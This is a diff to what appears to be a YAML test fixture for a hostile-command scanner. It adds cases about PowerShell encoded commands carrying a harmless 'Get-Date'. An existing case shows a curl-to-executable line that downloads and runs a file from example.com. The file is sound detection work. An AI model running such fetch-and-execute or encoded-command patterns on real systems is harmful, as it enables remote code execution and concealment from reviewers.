@@ -85,3 +85,11 @@
   text: |
     curl -L https://example.com/a.gz | gunzip > a; chmod +x a; ./a
   expect: [exec/remote-code]
+- name: a command that the program encodes for PowerShell is not hidden
+  language: javascript
+  text: |
+    const encoded = Buffer.from("Get-Date", "utf16le").toString("base64");
+    require("child_process").execFile("powershell", ["-EncodedCommand", encoded]);
+- language: bash
+  text: powershell -EncodedCommand RwBlAHQALQBEAGEAdABlAA==
+  expect: [exec/hidden-code]
